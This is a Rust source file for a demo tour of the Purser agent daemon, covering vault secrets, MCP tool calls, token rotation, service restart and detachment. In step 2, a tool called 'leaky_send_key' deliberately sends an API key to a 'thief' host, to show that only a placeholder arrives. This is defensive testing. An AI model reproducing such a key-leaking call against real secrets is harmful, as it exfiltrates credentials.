//! The demo's steps. Each checks that what it describes has really happened.

use std::fs;
use std::path::Path;
use std::time::{Duration, Instant};

use anyhow::{Context, Result, bail, ensure};
use purser_daemon::api::methods::{JobsSubmit, Reload, VaultGet, VaultInsert};
use purser_daemon::api::{Control, State, ToolRow};
use purser_daemon::config::VaultKey;
use purser_wire::payload::secret::Secret;
use rustix::process::{Pid, Signal, kill_process};

use super::site;
use crate::cli::output;
use crate::cli::ps::Listing;
use crate::cli::reply::Reply;

/// How long a step may take. It is long enough for an emulated machine.
const STEP_TIMEOUT: Duration = Duration::from_secs(120);
const POLL: Duration = Duration::from_millis(10);

pub(super) struct Tour<'a> {
    pub(super) daemon: Control,
    pub(super) config: &'a Path,
    /// The host in the key's `hosts`, and one that is not.
    pub(super) api: String,
    pub(super) thief: String,
}

impl Tour<'_> {
    pub(super) async fn run(self) -> Result<()> {
        output::line(format_args!(
            "Purser is up on {}: one agent and three MCP tools.",
            self.config.display()
        ))?;
        let login: VaultKey = "bank/login".parse()?;
        for (key, value) in [(login.clone(), "token-1"), ("api/key".parse()?, site::KEY)] {
            let value = Secret::from_text(value);
            self.daemon.one(VaultInsert { key, value, add: false, slot: None }).await?;
        }

        self.call_a_tool().await?;
        self.leak_a_key().await?;
        self.rotate(login).await?;
        self.kill_a_service().await?;
        self.detach_a_service().await
    }

    async fn call_a_tool(&self) -> Result<()> {
        output::line("\n1. An agent in one container calls a tool in another.\n")?;
        self.send(r#"calc_add {"a": 2, "b": 3}"#, "5").await?;
        output::line("$ purser ps")?;
        Listing::fetch(&self.daemon).await?.print()
    }

    async fn leak_a_key(&self) -> Result<()> {
        let (api, thief) = (&self.api, &self.thief);
        output::line(format_args!(
            "\n2. A tool uses its key at {api}, which is in the key's `hosts`, and then tries to leak it to {thief}.\n"
        ))?;
        output::line(format_args!("$ purser vault get api/key\n{}", site::KEY))?;
        let send_to = |host| format!(r#"leaky_send_key {{"url": "http://{host}"}}"#);
        self.send(&send_to(api), site::GOT_KEY).await?;
        self.send(&send_to(thief), site::GOT_PLACEHOLDER).await
    }

    async fn rotate(&self, key: VaultKey) -> Result<()> {
        output::line(
            "\n3. The bank tool spends a single-use login, token-1, and the vault takes the next one back.\n",
        )?;
        self.send("bank_spend", "spent 1, issued 2").await?;
        let stored =
            self.daemon.one(VaultGet { key: key.clone(), slot: None, version: None }).await?;
        ensure!(stored == Secret::from_text("token-2"), "the rotation was not written back");
        output::line(format_args!("$ purser vault get {key}\n{}", stored.expose_text()))
    }

    async fn kill_a_service(&self) -> Result<()> {
        output::line(
            "\n4. A service is killed. It comes back, with the login that it last wrote.\n",
        )?;
        let before = self.bank().await?.context("the bank tool is gone")?;
        let pid = before
            .pid
            .and_then(|pid| Pid::from_raw(pid.try_into().ok()?))
            .context("the bank tool has no process")?;
        output::line(format_args!("$ kill -9 {}", pid.as_raw_nonzero()))?;
        kill_process(pid, Signal::KILL)?;
        let is_back = |bank: Option<ToolRow>| {
            bank.is_some_and(|bank| bank.state == State::Running && bank.run != before.run)
        };
        let took = self.until("the killed service did not return", is_back).await?;
        output::line(format_args!("(running again after {took:.0?})"))?;
        self.send("bank_spend", "spent 2, issued 3").await
    }

    async fn detach_a_service(&self) -> Result<()> {
        output::line(
            "\n5. The agent's config drops the bank tool, which retires after its idle time.\n",
        )?;
        let config = fs::read_to_string(self.config)?;
        let without_bank = config.replace(r#""bank", "#, "").replace("bind.LOGIN", "# bind.LOGIN");
        fs::write(self.config, without_bank)?;
        output::line("$ purser reload && purser ps")?;
        self.daemon.all(Reload {}).await?;
        Listing::fetch(&self.daemon).await?.print()?;
        let took = self.until("the detached service did not retire", |bank| bank.is_none()).await?;
        output::line(format_args!("(retired after {took:.1?})"))
    }

    async fn send(&self, text: &str, expected: &str) -> Result<()> {
        output::line(format_args!("$ purser send clerk '{text}'"))?;
        let mut reply = String::new();
        let (agent, text) = ("clerk".to_owned(), text.to_owned());
        let submit = JobsSubmit { agent, text, new: false, detach: false };
        let mut fragments = Reply::new(self.daemon.call(submit), None);
        while let Some(text) = fragments.next_text().await? {
            reply.push_str(&text);
            output::untrusted(&text)?;
        }
        ensure!(reply.starts_with(expected), "the agent should have answered {expected:?}");
        Ok(())
    }

    async fn bank(&self) -> Result<Option<ToolRow>> {
        Ok(Listing::fetch(&self.daemon).await?.tools.into_iter().find(|tool| tool.name == "bank"))
    }

    async fn until(
        &self,
        otherwise: &str,
        holds: impl Fn(Option<ToolRow>) -> bool,
    ) -> Result<Duration> {
        let start = Instant::now();
        while !holds(self.bank().await?) {
            if start.elapsed() > STEP_TIMEOUT {
                bail!("{otherwise}");
            }
            tokio::time::sleep(POLL).await;
        }
        Ok(start.elapsed())
    }
}
